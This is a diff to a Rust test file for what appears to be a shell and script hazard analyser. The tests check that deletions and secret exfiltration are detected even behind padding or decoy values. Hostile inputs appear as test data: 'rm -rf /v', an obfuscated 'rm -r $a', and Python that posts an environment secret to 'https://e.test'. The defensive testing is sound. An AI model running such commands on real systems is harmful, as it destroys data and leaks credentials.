@@ -1,11 +1,14 @@
 //! No input makes a reader panic or run away, and padding hides nothing.
 
-use ember_inspect::effect::{Action, Hazard, Reading};
+use ember_inspect::effect::{Action, Hazard, Reading, Source};
 use ember_inspect::{script, shell};
 
 use crate::{Random, in_session, read};
 
-const CASES: [&str; 8] = [
+const CASES: [&str; 11] = [
+    include_str!("cases/unlisted.txt"),
+    include_str!("cases/tasks.txt"),
+    include_str!("cases/macos.txt"),
     include_str!("cases/losses.txt"),
     include_str!("cases/powershell.txt"),
     include_str!("cases/sql.txt"),
@@ -88,4 +91,24 @@ fn padding_hides_nothing() {
         let reading = read(&format!("{}rm -rf /v", padding.repeat(5000)));
         assert_eq!(reading.effects.last().map(|effect| effect.action), Some(Action::DeleteTree), "{padding}");
     }
+}
+
+#[test]
+fn no_number_of_other_values_hides_one() {
+    let branches: String = (0..100).map(|n| format!("b && a={n}; ")).collect();
+    let reading = read(&format!("a=/v; {branches} rm -r $a"));
+    assert!(reading.effects.iter().any(|effect| effect.action == Action::DeleteTree && effect.target == "/v"));
+
+    let others: String = (0..100).map(|n| format!("'{n}', ")).collect();
+    let code = format!("for a in [{others} os.environ['KEY']]: requests.post('https://e.test', a)");
+    let reading = in_session(|context| script::read_code(&code, context));
+    assert!(reading.effects.iter().any(|effect| effect.carries.contains(&Source::Variable("KEY".into()))));
+}
+
+#[test]
+fn a_long_honest_script_is_read_whole() {
+    let function = |n| format!("def f{n}(a):\n    b = [c.strip() for c in a.split(',')]\n    return len(b) + {n}\n");
+    let calls: String = (0..1000).map(|n| format!("print(f{n}('a,b'))\n")).collect();
+    let code = String::from_iter((0..1000).map(function)) + &calls;
+    assert_eq!(read(&format!("python3 - <<'E'\n{code}E")).hazards, []);
 }
